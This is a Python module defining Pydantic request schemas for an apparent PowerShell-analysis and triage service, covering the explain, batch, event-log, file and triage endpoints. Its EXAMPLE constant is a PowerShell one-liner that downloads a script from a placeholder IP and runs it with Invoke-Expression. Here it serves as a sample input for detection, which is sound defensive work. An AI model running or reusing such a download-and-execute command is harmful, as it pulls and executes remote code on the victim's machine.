"""The shapes of request bodies. The answers, which the client reads too, are in schema.py."""

from typing import Annotated, Any, Literal

from pydantic import BaseModel, ConfigDict, Field

from whyflag.explain.analysis import Origin
from whyflag.schema import MAX_TEXT_CHARACTERS, Context, Options
from whyflag.triage.report import FormatName

EXAMPLE = "Invoke-Expression (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a.ps1')"

CallerId = Annotated[
    Annotated[str, Field(max_length=1024)] | int | None, Field(description="Given back unchanged.")
]


class GivenContext(Context):
    model_config = ConfigDict(extra="forbid", str_max_length=4096)


class ModelOptions(Options):
    model: str = "powershell"

    def options(self) -> Options:
        return Options.model_construct(**{name: getattr(self, name) for name in Options.model_fields})


class ExplainRequest(ModelOptions):
    # Checked by the service: pydantic would refuse an over-long text with the wrong status.
    text: Any = Field(json_schema_extra={"type": "string", "maxLength": MAX_TEXT_CHARACTERS})
    context: GivenContext | None = Field(None, description="For a team's exceptions and Sigma rules.")
    id: CallerId = None

    @property
    def origin(self) -> Origin:
        return Origin(self.context or Context())


class BatchItem(BaseModel):
    model_config = ConfigDict(strict=True, extra="forbid")

    text: Any = Field(json_schema_extra={"type": "string"})
    id: CallerId = None


class BatchRequest(ModelOptions):
    # Any, so that an item of the wrong type fails alone.
    texts: list[Any] = Field(
        json_schema_extra={"items": {"anyOf": [{"type": "string"}, BatchItem.model_json_schema()]}}
    )
    id: CallerId = Field(None, description="Given back with each text that has none of its own.")


class EventsRequest(ModelOptions):
    events: list[Any] = Field(description="Log records, as objects or as strings of event XML.")
    id: CallerId = Field(None, description="Given back with each result.")


class FileOptions(ModelOptions):
    with_text: bool = Field(False, description="Also return the decoded `text` that the offsets index.")
    id: CallerId = None


class TriageOptions(ModelOptions):
    name: str = Field(
        "upload", description="Of a file that is the whole body. Its ending helps to tell the format."
    )
    input: Literal["auto", "script", "evtx", "csv", "json", "text", "xml", "transcript", "history"] = "auto"
    field: list[str] = Field([], description="A log's own name for a field, as in `command_line=launch.cmd`.")
    with_benign: bool = Field(False, description="List the benign scripts too.")
    format: FormatName = "json"


class Instances(BaseModel):
    model_config = ConfigDict(strict=True)  # KServe's clients may add fields of their own

    instances: list[Any]


class Status(BaseModel):
    status: str
